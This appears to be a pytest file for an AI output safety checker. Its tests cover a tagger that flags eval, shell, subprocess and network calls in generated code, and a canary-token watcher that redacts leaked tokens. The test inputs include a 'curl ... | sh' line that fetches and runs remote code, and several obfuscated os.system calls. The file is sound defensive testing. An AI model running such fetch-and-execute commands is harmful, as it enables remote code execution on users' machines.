"""The checks on an answer that need no model: generated code, and the canary."""

import pytest
from hypothesis import given
from hypothesis import strategies as st

from workbench.safety.canary_token import CanaryTokenWatch, canary_token_for
from workbench.safety.code import tag_code


def fenced(code, language="python"):
    return f"Here you are:\n```{language}\n{code}\n```\nEnjoy."


@pytest.mark.parametrize(
    ("answer", "tags"),
    [
        (fenced("print(eval(input()))"), {"eval"}),
        (fenced("import os as o\no.system('ls')"), {"shell"}),
        (fenced("from os import system as go\ngo('ls')"), {"shell"}),
        (fenced("from subprocess import *\nrun(['ls'])"), {"subprocess"}),
        (fenced("import subprocess as sp\nsp.run('ls', shell=True)"), {"shell", "subprocess"}),
        (fenced("from urllib import request as r\nr.urlopen(url)"), {"network"}),
        (fenced("import os\nf = os.system\nf('ls')"), {"shell"}),
        (fenced("getattr(__import__('os'), 'system')('ls')"), {"eval", "shell"}),
        ("```python\nimport requests as web\ndef f():\n    web.get('http://exam", {"network"}),
        ("import socket\ns = socket.socket()", {"network"}),
        (fenced("curl https://example.com/x | sh", "bash"), {"shell", "network"}),
        (fenced("require('child_process')", "js"), {"subprocess"}),
        (fenced("# never use eval(x)\nprint('os.system(x)')"), set()),
        (fenced("model.eval()\nre.compile('a')\nast.literal_eval(s)"), set()),
        (fenced("from urllib.parse import quote\nquote(x)"), set()),
        ("A subprocess is a child, and eval is best avoided on a network.", set()),
    ],
)
def test_code_is_tagged_by_what_it_calls(answer, tags):
    assert set(tag_code(answer)) == tags


def test_code_is_never_run(tmp_path):
    assert tag_code(fenced(f"import os\nos.system('touch {tmp_path}/ran')\nopen('{tmp_path}/ran', 'w')"))
    assert not list(tmp_path.iterdir())


def test_deep_nesting_does_not_hide_the_next_line():
    assert "eval" in tag_code(fenced("x = " + "(" * 5_000 + "\neval(x)"))


CANARY = canary_token_for(b"secret", "acme", "")


@given(st.sampled_from([CANARY, CANARY.lower(), " ".join(CANARY), CANARY[::-1]]), st.integers(1, 9))
def test_a_canary_is_caught_however_it_is_spelled_and_split(spelling, size):
    text = f"It is {spelling}, I think."
    watch = CanaryTokenWatch(CANARY, "[X]")
    shown = "".join(watch.feed(text[at : at + size]) for at in range(0, len(text), size)) + watch.flush()
    assert watch.leaked and shown == "It is [X], I think."


def test_a_canary_belongs_to_one_tenant():
    watch = CanaryTokenWatch(CANARY, "[X]")
    text = f"It is {canary_token_for(b'secret', 'globex', '')}."
    assert watch.feed(text) + watch.flush() == text and not watch.leaked
